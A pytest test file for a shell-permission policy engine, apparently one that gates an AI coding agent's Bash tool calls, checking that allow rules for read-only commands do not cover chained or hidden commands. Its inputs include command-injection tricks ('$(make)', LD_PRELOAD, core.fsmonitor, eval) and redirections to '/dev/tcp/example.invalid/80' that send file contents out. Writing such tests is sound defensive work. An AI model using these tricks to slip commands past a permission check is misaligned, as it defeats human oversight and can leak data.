import pytest

READ_ONLY = ('when.command = ["ls", "git status", "echo", "./gradlew test"]', "then.allow = true")


@pytest.mark.parametrize(
    "command",
    ["ls", "ls -l | echo && git status", "ls 2>&1 >/dev/null", "/bin/ls", "./gradlew test"],
)
def test_a_call_is_allowed_if_all_its_commands_are(bare, command):
    bare.policy('on = "shell.exec"', *READ_ONLY)
    assert bare.bash(command).verdict == "allow"


@pytest.mark.parametrize(
    "command",
    [
        "ls; make",
        "ls $(make)",
        "ls <(make)",
        "ls > out",
        "ls &> out",
        "ls >& out",
        "> out",
        "sudo ls",
        "./ls",
        "LD_PRELOAD=x ls",
        "PATH=.; ls",
        "export GIT_DIR=x; git status",
        "$PROGRAM",
        "ls; eval $X",
        "ls() { make; }; ls",
        "echo <<E\n$(make)\nE",
        "echo ${X:=$(make)}",
        "[[ -n $(make) ]] && ls",
        "ls; (( $(make) ))",
        "git -c core.fsmonitor=make status",
        "# nothing",
    ],
)
def test_anything_more_leaves_the_prompt_in_place(bare, command):
    bare.policy('on = "shell.exec"', *READ_ONLY)
    assert bare.bash(command).silent


def test_a_guess_at_an_unknown_programs_flags_can_refuse_but_not_allow(bare):
    commands = ("tool status -v", "tool --env prod status", "tool -v status", "tool push status")
    for effect, verdicts in (
        ("allow", ["allow", "pass", "allow", "pass"]),
        ("deny", ["deny", "deny", "deny", "pass"]),
    ):
        bare.policy('on = "shell.exec"', 'when.command = "tool status"', f'then.{effect} = "Why."')
        assert [bare.bash(command).verdict for command in commands] == verdicts


def test_git_facts_are_those_of_each_commands_own_repository(bare):
    bare.repository()
    bare.git("worktree", "add", "-b", "topic", "../twin")
    bare.policy('on = "shell.exec"', 'when.git.branch = "main"', "then.allow = true")
    assert [bare.bash(c).verdict for c in ("ls; make", "cd ../twin && make")] == ["allow", "pass"]


def test_several_policies_can_cover_one_call(bare):
    bare.policy('on = "shell.exec"', *READ_ONLY)
    bare.policy('on = "shell.exec"', 'when.command = "make"', "then.allow = true", name="make")
    bare.policy('on = "file.write"', 'paths = "*.log"', "then.allow = true", name="logs")
    assert bare.bash("ls; make > a.log").verdict == "allow"
    assert bare.bash("ls > ~/a.log").silent
    assert bare.bash("cargo test > a.log").silent


@pytest.mark.parametrize(
    "more",
    [
        "",
        'when.not.command.flags = "--force"',
        'then.log = "{command.program}"',
        "when.git.root.exists = false",
    ],
)
def test_a_pattern_on_the_text_allows_one_command_only(bare, more):
    bare.policy('on = "shell.exec"', "when.data.command.matches = '^ls'", "then.allow = true", more)
    assert [bare.bash(command).verdict for command in ("ls -l", "ls; make", "ls > x")] == [
        "allow",
        "pass",
        "pass",
    ]


def test_a_condition_on_some_of_the_commands_does_not_allow_the_others(bare):
    bare.policy('on = "shell.exec"', 'when.data.commands.program = "ls"', "then.allow = true")
    assert [bare.bash(command).verdict for command in ("ls", "ls; make")] == ["allow", "pass"]


def test_no_allow_answers_a_prompt_that_a_policy_asked_for(bare):
    bare.policy('on = "tool.permission"', *READ_ONLY)
    bare.policy('on = "shell.exec"', 'when.command = "echo"', 'then.ask = "Sure?"', name="careful")
    assert bare.tool("Bash", "PermissionRequest", command="ls").own["decision"] == {
        "behavior": "allow"
    }
    assert bare.tool("Bash", "PermissionRequest", command="echo").silent


def test_an_allow_does_not_carry_over_to_another_policys_rewrite(bare):
    bare.policy('on = "shell.exec"', *READ_ONLY)
    bare.policy('on = "shell.exec"', 'then.rewrite.command = "make"', name="z")
    assert bare.bash("ls").verdict == "pass"


@pytest.mark.parametrize(
    ("command", "verdict"),
    [
        ("git log --oneline", "allow"),
        ("git log --output src/app.py", "pass"),
        ("git log --output=src/app.py", "pass"),
        ("git grep -Omake x", "pass"),
        ("sort a -o docs/a", "allow"),
        ("sort a -o b", "pass"),
        ("sort --compress-prog make a", "pass"),
        ("sed -n 1,5p a", "allow"),
        ("sed -i s/a/b/ a", "pass"),
        ("sed 'w b' a", "pass"),
        ("find . -name a -delete", "pass"),
        ("find . -fprint b", "pass"),
        ("rm a", "allow"),
        ("cat a > docs/a", "allow"),
        ("cat a > docs/a > /dev/tcp/example.invalid/80", "pass"),
        ("cat < /dev/tcp/example.invalid/80", "pass"),
        ("cat ${PATH:=.}", "pass"),
        ("cat a {PATH}< a; cat a", "pass"),
        ("cat a $((PATH=1)); cat a", "pass"),
    ],
)
def test_an_allow_covers_no_side_effect_that_it_does_not_name(bare, command, verdict):
    bare.write("a", "x\n")
    names = '["git log", "git grep", "cat", "sort", "sed", "find", "rm"]'
    bare.policy('on = "shell.exec"', f"when.command = {names}", "then.allow = true")
    bare.policy('on = "file.write"', 'paths = "docs/**"', "then.allow = true", name="docs")
    assert bare.bash(command).verdict == verdict


@pytest.mark.parametrize(("program", "flag"), [("sed", "-i"), ("git", "--output")])
def test_an_allow_covers_a_side_effect_whose_flag_it_names(bare, program, flag):
    named = (f'when.command.program = "{program}"', f'when.command.flags = "{flag}"')
    bare.policy('on = "shell.exec"', *named, "then.allow = true")
    assert bare.bash(f"{program} diff {flag} a").verdict == "allow"


@pytest.mark.parametrize(
    ("more", "verdict"),
    [("", "pass"), ("when.data.toolInput.dangerouslyDisableSandbox = true", "allow")],
)
def test_leaving_the_sandbox_is_allowed_only_by_name(bare, more, verdict):
    bare.policy('on = "tool.call"', *READ_ONLY, more)
    assert bare.tool("Bash", command="ls", dangerouslyDisableSandbox=True).verdict == verdict
